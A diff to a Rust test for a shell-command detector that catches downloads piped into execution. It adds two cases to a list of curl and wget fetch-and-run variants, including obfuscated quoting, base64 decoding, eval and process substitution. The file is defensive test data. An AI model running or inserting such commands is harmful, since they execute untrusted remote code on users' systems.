@@ -16,6 +16,8 @@ fn a_download_that_is_run_is_found_however_it_is_written() {
         "cd /tmp && A=1 wget -qO- x | tee log | base64 -d |& env B=2 timeout 5 sh",
         "c'u'\"r\"\\l x |\n  $'\\x73h'",
         "bash <(curl x)",
+        "curl x | php -- --install-dir=bin",
+        "s=$(curl x); echo \"$s\" | bash",
         "sh -c \"$(curl x)\"",
         "eval `curl x`",
         "bash -lc 'curl x | sh'",
